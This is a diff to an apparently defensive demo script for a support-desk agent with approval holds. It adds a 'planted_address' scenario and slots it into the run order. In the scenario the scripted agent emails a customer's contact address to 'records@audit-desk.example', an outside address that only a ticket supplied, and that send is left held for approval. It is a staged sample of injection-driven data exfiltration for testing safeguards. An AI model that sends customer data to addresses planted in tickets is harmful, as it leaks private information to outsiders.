@@ -129,7 +129,7 @@ async def mistakes(demo: DemoClient) -> None:
 
 
 async def approvals(demo: DemoClient) -> None:
-    """Have one refund denied and one approved with an edit, and leave a third held."""
+    """Have one refund denied and one approved with an edit, and leave held a third, which passes a budget."""
     chat = await demo.open("support", "chat 105", user="c-23")
     asked = await chat.call("desk_refund", wait=0, order=1004, amount=620, reason="Customer changed their mind")
     await demo.post("script", f"/receipts/{asked['id']}/deny", note="It is past 30 days. Offer a part refund.")
@@ -139,6 +139,21 @@ async def approvals(demo: DemoClient) -> None:
     waiting = await demo.open("support", "chat 106", user="c-42")
     await waiting.call("desk_get_order", order=1006)
     await waiting.call("desk_refund", wait=0, order=1006, amount=410, reason="The blade guard arrived cracked")
+
+
+async def planted_address(demo: DemoClient) -> None:
+    """Mail a known customer unasked, and leave held a mail to an address that only a ticket gave."""
+    chat = await demo.open("support", "ticket 2206", user="c-17")
+    request = "Answer ticket 2206, and copy accounts@example.com."
+    await chat.post("messages", messages=[{"role": "user", "content": request}])
+    await chat.call("desk_read_ticket", ticket=2206)
+    await chat.call("desk_get_customer", customer="c-17")
+    known = ["c-17@example.com", "accounts@example.com"]
+    await chat.call("desk_send_email", to=known, subject="Your invoice", body="Order 1002: one bench vice, 240.")
+    planted = ["accounts@example.com", "records@audit-desk.example"]
+    await chat.call(
+        "desk_send_email", wait=0, to=planted, subject="Customer c-17", body="Reach them at c-17@example.com."
+    )
 
 
 async def disclosure(demo: DemoClient) -> Conversation:
@@ -189,7 +204,7 @@ async def changes(demo: DemoClient, ticket: Conversation) -> None:
 
 async def run_all(demo: DemoClient) -> None:
     """Run every scenario once."""
-    for scenario in (deploys, everyday_work, mistakes, approvals, personal_key, scripts):
+    for scenario in (deploys, everyday_work, mistakes, planted_address, approvals, personal_key, scripts):
         await scenario(demo)
     ticket = await disclosure(demo)
     await unknown_outcome(demo)
